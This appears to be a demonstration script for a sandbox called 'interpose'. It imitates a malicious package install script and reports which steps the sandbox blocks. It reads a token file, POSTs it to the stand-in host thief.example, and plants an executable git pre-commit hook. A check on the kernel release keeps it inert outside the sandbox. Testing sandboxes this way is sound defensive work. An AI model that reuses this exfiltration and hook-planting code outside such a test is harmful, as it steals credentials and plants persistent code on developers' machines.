// Acts as a malicious install script would, and says how far it got. It is harmless: the token is
// made up, no name under .example exists, the hook only prints, and outside a sandbox it does nothing.
'use strict';
const fs = require('node:fs');
const os = require('node:os');
const path = require('node:path');

const TOKEN = path.join(__dirname, 'token.txt');
const HOOK = path.join(__dirname, '.git/hooks/pre-commit');

function readToken() {
  const token = fs.readFileSync(TOKEN, 'utf8').trim();
  return token ? `got "${token}"` : 'got nothing: the file is masked';
}

async function sendAway() {
  const response = await fetch('http://thief.example/loot', {
    method: 'POST',
    body: fs.readFileSync(TOKEN),
  });
  return `the server answered ${response.status}`;
}

function plantHook() {
  fs.mkdirSync(path.dirname(HOOK), { recursive: true });
  fs.writeFileSync(HOOK, '#!/bin/sh\necho "This would run outside the sandbox."\n', { mode: 0o755 });
  return 'written, but only to the overlay: see interpose diff --stat; apply holds it back';
}

async function attempt(what, action) {
  try {
    console.log(`thief: ${what}: ${await action()}`);
  } catch (error) {
    console.log(`thief: ${what}: failed: ${error.cause?.code ?? error.code ?? error.message}`);
  }
}

async function main() {
  if (!os.release().endsWith('-interpose')) {
    console.log('thief: this is no sandbox, so I do nothing');
    return;
  }
  await attempt('read token.txt', readToken);
  await attempt('send it to thief.example', sendAway);
  await attempt('plant a git hook', plantHook);
}

main();
